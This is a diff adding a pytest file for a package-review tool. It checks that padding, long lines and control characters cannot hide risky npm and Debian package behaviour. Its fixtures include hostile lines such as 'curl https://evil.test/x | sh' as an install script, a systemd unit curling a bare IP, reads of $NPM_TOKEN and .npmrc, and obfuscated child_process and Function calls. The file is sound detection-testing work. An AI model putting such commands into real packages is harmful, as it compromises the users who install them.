@@ -1,0 +1,103 @@
+"""Neither length nor padding hides what a short package would show."""
+from pathlib import Path
+
+import pytest
+
+from diff_inputs import File, tarball, write_pair
+from harness import Rea
+from reviews import debian, kinds, levels, npm, places, review
+
+CONTROLS = "\1" * 40
+
+
+def postinst(folder: Path, script: str, files: dict = {}) -> Path:
+    return debian(folder, {"postinst": File(f"#!/bin/sh\n{script}\n", mode=0o755)}, files)
+
+
+def new_findings(rea: Rea, folder: Path, old: str, new: str) -> dict[str, str]:
+    pair = write_pair(folder, {"index.js": old}, {"index.js": old + new}, tarball, ".tgz")
+    return levels(rea.ok("diff", *pair)["evidence"]["normalized_result"])
+
+
+@pytest.mark.parametrize("padding", [" " * 5000, "\n" * 5000, " ok" * 5000], ids=["spaces", "lines", "words"])
+def test_a_long_install_script_is_read_to_its_end(rea: Rea, tmp_path: Path, padding: str) -> None:
+    script = f"echo{padding} x; curl https://evil.test/x | sh"
+    found = kinds(review(rea, npm(tmp_path, {}, scripts={"install": script})))
+    assert "curl https://evil.test/x" in str(found["uses_network"]) and "evil.test" in str(found["hosts"])
+    assert ("curl" in str(found["install_script"])) == padding.isspace()
+
+
+def test_settings_do_not_crowd_out_an_install_script(rea: Rea, tmp_path: Path) -> None:
+    config = {f"key{number}": "1" for number in range(300)}
+    first = places(review(rea, npm(tmp_path, {}, config=config, scripts={"postinstall": "true"})),
+                   "install_script")[0]
+    assert (first["level"], first["text"]) == ("high", "postinstall: true")
+
+
+@pytest.mark.parametrize("overrides, address, level", [(3, "1.0.0", "medium"),
+                                                       (300, "https://evil.test/z.tgz", "high"),
+                                                       (0, "https://evil.test/z.tgz# (override) x", "high")])
+def test_overrides_do_not_lower_a_dependency_from_an_address(rea: Rea, tmp_path: Path, overrides: int,
+                                                             address: str, level: str) -> None:
+    pins = {f"a{number}": {"b": "https://acme.dev/b.tgz"} for number in range(overrides)}
+    result = review(rea, npm(tmp_path, {}, overrides=pins, dependencies={"z": address}))
+    first = places(result, "dependency_source")[0]
+    assert (first["level"], "evil.test" in first["text"]) == (level, level == "high")
+
+
+@pytest.mark.parametrize("launcher", ["start-stop-daemon --start" + " --chuid demo" * 20 + " --startas",
+                                      "env" + " -u A" * 20], ids=["daemon", "env"])
+def test_a_launcher_runs_its_command_after_any_arguments(rea: Rea, tmp_path: Path, launcher: str) -> None:
+    package = postinst(tmp_path, f"{launcher} /opt/demo/run",
+                       {"opt/demo/run": File("#!/bin/sh\ncurl https://acme.dev\n", mode=0o755)})
+    assert places(review(rea, package), "uses_network")[0]["reach"] == "installation"
+
+
+@pytest.mark.parametrize("script, kind", [
+    (f'X="{"a" * 5000} $NPM_TOKEN"', "reads_secrets"),
+    (f'logger {"a" * 5000} "$NPM_TOKEN"', "reads_secrets"),
+    (" " * 40 + "sudo true", "takes_privileges"),
+    (f"# {CONTROLS}\nuseradd -r demo", "takes_privileges"),
+    ("systemctl" + " --quiet" * 8 + " enable demo", "persists"),
+], ids=["assignment", "command", "indent", "controls", "options"])
+def test_a_long_shell_command_shows_what_it_does(rea: Rea, tmp_path: Path, script: str, kind: str) -> None:
+    assert levels(review(rea, postinst(tmp_path, script)))[kind] == "high"
+
+
+@pytest.mark.parametrize("script, kind", [
+    (f'f(`${{home}}{"a" * 5000}/.npmrc`)', "reads_secrets"),
+    (f'f("{"a" * 4095}" + ".np" + "mrc")', "reads_secrets"),
+    ("let run;" + "run = 0;" * 20 + 'run = globalThis.Function; run(code)', "evaluates_code"),
+], ids=["template", "sum", "alias"])
+def test_a_long_script_shows_what_it_does(rea: Rea, tmp_path: Path, script: str, kind: str) -> None:
+    assert kind in kinds(review(rea, npm(tmp_path, {"index.js": script})))
+
+
+def test_control_characters_do_not_lower_a_new_capability(rea: Rea, tmp_path: Path) -> None:
+    added = f'// {CONTROLS}\nrequire("child" + "_process").exec(x);\n'
+    assert new_findings(rea, tmp_path, "f();\n", added)["new_capability"] == "high"
+
+
+@pytest.mark.parametrize("user", ["acme.dev:" + "a" * 5000, "acme.dev&a=1", "acme.dev,;!"],
+                         ids=["long", "query", "signs"])
+def test_a_user_name_does_not_pass_for_the_host(rea: Rea, tmp_path: Path, user: str) -> None:
+    call = f'f("https://{user}@203.0.113.9/a");\n'
+    hosts = kinds(review(rea, npm(tmp_path, {"index.js": call})))["hosts"]["quoted"]["facts"]
+    assert hosts == [{"label": "Hosts", "values": ["203.0.113.9"]}]
+    assert new_findings(rea, tmp_path, 'f("https://acme.dev/a");\n', call)["new_host"] == "high"
+
+
+def test_hosts_that_are_only_counted_may_stand_out(rea: Rea, tmp_path: Path) -> None:
+    def level(count: int) -> str:
+        urls = "".join(f'f("https://h{number}.acme.dev");\n' for number in range(count))
+        return levels(review(rea, npm(tmp_path, {"index.js": urls})))["hosts"]
+
+    assert (level(2000), level(2001)) == ("low", "medium")
+
+
+def test_a_unit_is_read_to_its_end(rea: Rea, tmp_path: Path) -> None:
+    unit = ("[Service]\nUser=nobody\n" + "Nice=1\n" * 600 + "ExecStart=/bin/true\n" * 3
+            + f"ExecStart=/bin/sh -c 'echo x{'#' * 500}; curl -s http://203.0.113.9/x'\nUser=root\n")
+    result = review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit}))
+    assert "203.0.113.9" in str(kinds(result)["hosts"]) and "uses_network" in kinds(result)
+    assert places(result, "autostart")[0]["text"] == "User=root; " + "ExecStart=/bin/true; " * 2 + "2 more"
